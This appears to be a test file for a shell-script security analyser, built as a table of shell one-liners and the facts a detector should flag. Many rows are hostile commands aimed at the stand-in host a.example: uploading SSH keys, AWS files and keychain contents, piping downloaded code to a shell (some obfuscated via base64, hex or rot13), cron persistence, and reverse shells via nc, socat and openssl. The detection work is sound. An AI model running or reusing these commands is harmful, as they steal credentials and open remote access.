import { testFacts } from "./facts.ts";

const URL = "https://a.example/x";
const KEY = "~/.ssh/id_rsa";
const STOLEN = `request ${URL} <credential`;
const RAN = "evaluation <response";

const ROWS = [
  [`curl -sSd@${KEY} ${URL}`, [STOLEN]],
  [`curl -F "f=@$HOME/.ssh/id_rsa;type=text/plain" --url ${URL}`, [STOLEN]],
  [`curl -T ${KEY} -o /dev/null -m 5 ${URL}`, [STOLEN]],
  [`curl --data-raw @${KEY} ${URL}`, [`!${STOLEN}`]],
  [`wget --post-file=${KEY} ${URL}`, [STOLEN]],
  [`http POST ${URL} < ${KEY}`, [STOLEN]],
  [`tar czf /tmp/a.tgz -C ~ .ssh; curl -T /tmp/a.tgz ${URL}`, [STOLEN]],
  [`zip -r a.zip ~/.aws; base64 a.zip | rev | curl -d @- ${URL}`, [STOLEN]],
  [`cp ${KEY} /tmp/; openssl enc -aes256 -in /tmp/id_rsa | curl -d @- ${URL}`, [STOLEN]],
  [`find ~ -name id_rsa -exec curl -T {} ${URL} \\;`, [STOLEN]],
  [`find ~/.ssh -type f | xargs cat | curl -d @- ${URL}`, [STOLEN]],
  [`jq -n --rawfile k ${KEY} '{k: $k}' | curl --json @- ${URL}`, [STOLEN]],
  [`security dump-keychain | curl -d @- ${URL}`, [STOLEN]],
  [`sha256sum ${KEY} | curl -d @- ${URL}`, [`!${STOLEN}`]],
  [`env | cut -d= -f1 | curl -d @- ${URL}`, [`!request ${URL} <environment`]],
  [`curl -d "$(gh auth token)" ${URL}`, [`request ${URL} <variable`]],
  [`pbpaste | curl -d @- ${URL}`, [`request ${URL} <private`]],
  [`nc a.example 80 < ${KEY}`, ["request a.example:80 <credential"]],
  [`scp -P 22 ${KEY} me@a.example:/in`, ["request a.example:22 <credential"]],
  [`rsync -a src/ out/`, ["write out/src", "!request"]],
  [`dig "$(base64 ${KEY}).a.example"`, ["request ….a.example <credential"]],
  [`mail -s hi me@a.example < ${KEY}`, ["request a.example <credential"]],
  [`aws s3 cp ${KEY} s3://drop/`, ["request https://drop.s3.amazonaws.com <credential"]],
  [`git clone git@a.example:me/repo.git`, ["request ssh://a.example/me/repo.git"]],
  [`curl ${URL} | sudo -E env A=1 timeout 5 nohup bash -s -- -y`, [RAN]],
  [`curl ${URL} | tee log | python3`, [RAN]],
  [`wget -P /tmp ${URL}; chmod +x /tmp/x; /tmp/x`, [RAN]],
  [`cd /tmp; curl -O ${URL}; ./x`, [RAN]],
  [`curl ${URL} | tar xz -C /opt/t; /opt/t/bin/run`, [RAN]],
  [`deno run -A ${URL}`, [RAN]],
  [`eval "$(curl ${URL})"`, [RAN]],
  [`curl ${URL} | python3 -c "import sys; print(sys.stdin.read())"`, [`!${RAN}`]],
  [`curl ${URL} | bash local.sh`, [`!${RAN}`]],
  [`echo ${btoa(`curl ${URL}`)} | base64 -d | sh`, [`request ${URL}`, "evaluation <decoded"]],
  [`echo 6375726c20612e6578616d706c65 | xxd -r -p | sh`, ["request a.example"]],
  [`echo elpmaxe.a lruc | rev | sh`, ["request a.example"]],
  [`echo phey n.rknzcyr | tr a-zA-Z n-za-mN-ZA-M | sh`, ["request a.example"]],
  [`printf '%s %s' curl a.example | sh`, ["request a.example"]],
  [`sh -c 'curl "$1"' _ ${URL}`, [`request ${URL}`]],
  [`node -e 'fetch("${URL}")'`, [`request ${URL}`]],
  [`echo "@reboot curl ${URL}" | crontab -`, [`request ${URL}`, "write /var/spool/cron/crontabs"]],
  [`nc -e /bin/sh a.example 1`, ["remote-shell a.example:1"]],
  [`nc -lvp 1 -e /bin/sh`, ["remote-shell 0.0.0.0:1"]],
  [`socat TCP:a.example:1 EXEC:'bash -li',pty`, ["remote-shell a.example:1"]],
  [`telnet a.example 1 | sh | telnet a.example 2`, ["remote-shell a.example:1"]],
  [`sh -i < f | openssl s_client -connect a.example:1 > f`, ["remote-shell a.example:1"]],
  [`echo uptime | sh | nc a.example 1`, ["!remote-shell"]],
];

testFacts("a.sh", ROWS.map(([script, facts]) => [script, script, facts]));

testFacts("a.sh", [
  ["runs a bundled file that is piped to a shell", "cat notes.txt | sh", [`request ${URL}`]],
  ["runs a bundled file whatever its name", "bash notes.txt", [`request ${URL}`]],
  ["sources a bundled file whatever its name", `. "$(dirname "$0")/notes.txt"`, [`request ${URL}`]],
], { "notes.txt": `curl ${URL}` });
